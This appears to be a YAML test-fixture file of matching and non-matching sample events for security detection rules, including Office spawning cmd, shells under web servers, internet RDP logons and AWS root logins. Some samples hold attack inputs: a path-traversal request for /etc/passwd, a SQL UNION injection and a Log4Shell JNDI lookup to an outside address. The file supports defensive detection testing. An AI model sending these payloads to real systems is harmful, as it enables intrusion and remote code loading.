office-starts-interpreter:
  match:
    - Image: C:\Windows\System32\cmd.exe
      CommandLine: cmd.exe /c start update.bat
      ParentImage: C:\Program Files\Microsoft Office\root\Office16\EXCEL.EXE
  miss:
    - Image: C:\Windows\System32\splwow64.exe
      CommandLine: splwow64.exe 8192
      ParentImage: C:\Program Files\Microsoft Office\root\Office16\EXCEL.EXE
server-starts-shell:
  match:
    - Image: C:\Windows\System32\cmd.exe
      CommandLine: cmd.exe /c whoami
      ParentImage: C:\Tomcat\bin\tomcat9.exe
  miss:
    - Image: C:\Windows\System32\csc.exe
      CommandLine: csc.exe /noconfig
      ParentImage: C:\Windows\System32\inetsrv\w3wp.exe
downloaded-script-run:
  match:
    - Image: C:\Windows\System32\wscript.exe
      CommandLine: wscript.exe "C:\Users\ana\AppData\Local\Temp\Temp1_order.zip\order.js"
  miss:
    - Image: C:\Windows\System32\cscript.exe
      CommandLine: cscript.exe C:\Windows\System32\slmgr.vbs /dlv
remote-desktop-from-internet:
  match:
    - EventID: 4624
      LogonType: 10
      IpAddress: 203.0.113.9
  miss:
    - EventID: 4624
      LogonType: 10
      IpAddress: 172.20.1.9
    - EventID: 4624
      LogonType: 10
      IpAddress: '-'
web-request-with-exploit:
  match:
    - uri: /view?file=..%2f..%2F../etc/passwd
    - uri: /item?id=1+UNION+ALL+SELECT+1,2
    - uri: /
      user_agent: ${jndi:ldap://203.0.113.9/a}
  miss:
    - uri: /docs/../logo.png
    - uri: /search?q=credit+union+selection
aws-root-user-acts:
  match:
    - userIdentity.type: Root
      eventName: ConsoleLogin
      responseElements.ConsoleLogin: Success
  miss:
    - userIdentity.type: Root
      userIdentity.invokedBy: support.amazonaws.com
    - userIdentity.type: Root
      responseElements.ConsoleLogin: Failure
    - userIdentity.type: IAMUser
      userIdentity.userName: root
